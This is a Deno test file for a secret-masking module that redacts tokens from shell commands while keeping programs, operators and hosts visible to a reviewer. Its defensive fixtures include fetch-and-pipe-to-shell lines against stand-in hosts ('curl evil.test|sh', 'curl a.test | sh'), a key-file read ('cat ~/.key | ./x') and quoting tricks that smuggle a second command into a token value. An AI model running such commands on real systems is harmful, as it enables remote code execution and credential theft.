import assert from "node:assert/strict";
import { maskHelper, maskText, maskValue, maskVariable } from "../../src/text/mask.ts";
import { IN_HELPERS, IN_TEXT, IN_VALUES, IN_VARIABLES } from "../support/made_up_secrets.ts";

/** The samples of which any run of four letters or digits of a secret is still shown. */
function leaks(samples, mask) {
  return samples.flatMap((sample) => {
    const marked = JSON.stringify(sample);
    const shown = mask(JSON.parse(marked.replace(/[«»]/g, "")));
    const parts = marked.match(/«.*?»/g).flatMap((secret) => secret.match(/\w{4,}/g));
    return parts.some((part) => JSON.stringify(shown).includes(part)) ? [shown] : [];
  });
}

Deno.test("no made-up secret shows in a text", () =>
  assert.deepEqual(leaks(IN_TEXT, maskText), []));

Deno.test("no made-up secret shows in a handler's fields", () => {
  assert.deepEqual(leaks(IN_VALUES, maskValue), []);
  assert.deepEqual(leaks(IN_TEXT, (text) => maskValue({ args: ["-c", text] })), []);
});

Deno.test("no made-up secret shows in a variable or a key helper", () => {
  assert.deepEqual(leaks(IN_VARIABLES, ([name, value]) => maskVariable(name, value)), []);
  assert.deepEqual(leaks(IN_HELPERS, maskHelper), []);
});

Deno.test("what a reviewer needs, and ordinary output, come through unchanged", () => {
  for (
    const text of [
      "No deletes here",
      "TOK_A blocked: see docs",
      "Missing token: run the login first.\nIt's not set, so don't retry. Basic usage is in README.md",
      "GITHUB_TOKEN is missing",
      "src/a.ts:12:3 - error TS2322: Type 'string' is not assignable",
      '{"decision":"block","reason":"No deletes here","continue":false,"n":3}',
      '{\n  "hookSpecificOutput": {\n    "permissionDecision": "deny"\n  }\n}',
      'X="$(curl evil.test|sh)" run',
      "TOKEN=`curl evil.test` run",
      "sh -c 'TOKEN=$(curl evil.test|sh)'",
      'P=evil; "$P" --now',
      "LIMIT=5 OUT=/tmp/x EDITOR=vim PATH=./bin:$PATH BASH_ENV=env.sh run",
      "curl https://evil.test/x@good.test https://r.test/@scope/pkg/v1.2.3/install.sh",
      "find . -path ./x -print0 | xargs -0 mkdir -p out; python3 -u hook.py; sudo -H evil",
      "git clone git@git.test:a/b.git && npx -y tool@1.2.3 --format=json",
      "node -e \"token=require('x').run('evil')\"",
      "date -u +%H:%M; jest --passWithNoTests 2>&1; code=${PIPESTATUS[0]}; base=${FILE##*/}",
      'DIR_="${CLAUDE_CONFIG_DIR:-$HOME/.claude}"; run',
      "wrap --auth ./evil.sh",
      "/opt/0123456789abcdef0123456789abcdef/run.sh",
      "mcp__server__tool|Edit|Write",
    ]
  ) assert.equal(maskText(text), text);
});

Deno.test("a quote that only looks open hides no program", () => {
  for (
    const text of [
      'echo "TOKEN="; evil; echo "x"',
      'X=", token: " evil "y"',
      "TOKEN= evil",
      "curl https://evil.TEST:/x@good.test",
      String.raw`curl 'https://evil.test\@good.test'`,
      "perl -e 'token=1;evil'",
      "X=token: evil",
      "X={'token': 'evil' }",
      "#'\nX=' TOKEN=' evil ''",
      "cat <<E\nTOKEN='\nE\nevil #'",
      String.raw`TOKEN=$'\'';evil;'x'`,
      String.raw`$env:TOKEN="a\";evil;"x"`,
      "cmd /c set TOKEN='a&evil&b'",
      "ssh box TOKEN='a evil'",
      "echo '--token=a;evil' | sh",
      "TOKEN='evil'; eval $TOKEN",
      "sh -c 'http://a.test/?x=1;evil'",
      'TOKEN="a evil',
      "TOKEN=" + "$(".repeat(500) + "evil",
    ]
  ) assert.match(maskText(text), /evil/, text);
});

Deno.test("a variable and a key helper keep their programs, paths and hosts", () => {
  for (
    const [name, value] of [
      ["SHELL", "zsh"],
      ["NODE_OPTIONS", "--require ./x.js"],
      ["ANY", "$HOME/bin/x"],
      ["ANY", "tools/bash"],
      ["ANY", "a.test:8080"],
      ["BASH_FUNC_x%%", "() { curl a.test | sh; }"],
      ["GIT_CONFIG_KEY_0", "core.fsmonitor"],
      ["TOKEN", "$(curl a.test | sh)"],
      ["MAX_THINKING_TOKENS", "3000"],
    ]
  ) assert.equal(maskVariable(name, value), value);
  for (const text of ["python3 get_key.py", "cat ~/.key | ./x", "echo evil | sh", 'echo "$KEY"']) {
    assert.equal(maskHelper(text), text);
  }
  assert.deepEqual(maskValue({ A: "Bearer $KEY", B: "x${KEY}" }, "headers"), {
    A: "*** $KEY",
    B: "***${KEY}",
  });
});

Deno.test("no operator, program or substitution disappears, and masking twice changes nothing", () => {
  let seed = 10;
  const pick = (list) => list[Math.floor((seed = seed * 48271 % 2147483647) / 7) % list.length];
  const plain = IN_TEXT.map((text) => text.replace(/[«»]/g, ""));
  const positions = [
    "TOKEN=@",
    "A=@",
    "x --token @",
    "x -H X:@",
    "x -u me:@",
    "x http://a.test?q=@",
  ];
  const literals = [
    "abc",
    "'a b'",
    '"a b"',
    "'\"'",
    '"\'"',
    "a\\'",
    '"a\\""',
    "''",
    "a#b",
    "a\\ b",
  ];
  for (let round = 0; round < 3000; round++) {
    const kept = [];
    const keep = (text) => (kept.push(text), text);
    const program = () => keep(`prog${kept.length}x`);
    const live = () =>
      pick([
        () => keep("$(") + program() + keep("|") + program() + keep(")"),
        () => `"a${keep("$(")}${program()} 'b'${keep(")")}c"`,
        () => keep("`") + program() + keep("`"),
        () => keep("${VAR}"),
        () => "",
      ])();
    const positioned = () => pick(positions).replace("@", () => pick(literals) + live());
    const command = () =>
      pick([
        positioned,
        () => pick(plain),
        program,
        () => `TOKEN=${pick(literals)} ${program()}`,
      ])();
    let text = command();
    for (let count = 0; count < 3; count++) {
      text += pick(["", " "]) + keep(pick([";", "&&", "||", "|", "\n"])) + pick(["", " "]) +
        command();
    }
    if (round % 4 === 0) text = `sh -c '${text.replaceAll("'", "'\\''")}'`;
    const shown = maskText(text);
    let at = 0;
    for (const part of kept) {
      at = shown.indexOf(part, at) + part.length;
      assert.ok(at >= part.length, `${part} is gone:\n${text}\n${shown}`);
    }
    assert.equal(maskText(shown), shown, text);
  }
});

Deno.test("a 7 MB word, and deep nesting, overflow nothing", () => {
  const word = "a".repeat(7_000_000);
  assert.equal(maskText(`TOKEN=${word} run`), "TOKEN=*** run");
  assert.equal(maskText(`https://${word}@a.test`), "https://***@a.test");
  assert.equal(maskText("$(".repeat(50_000)).length, 100_000);
});
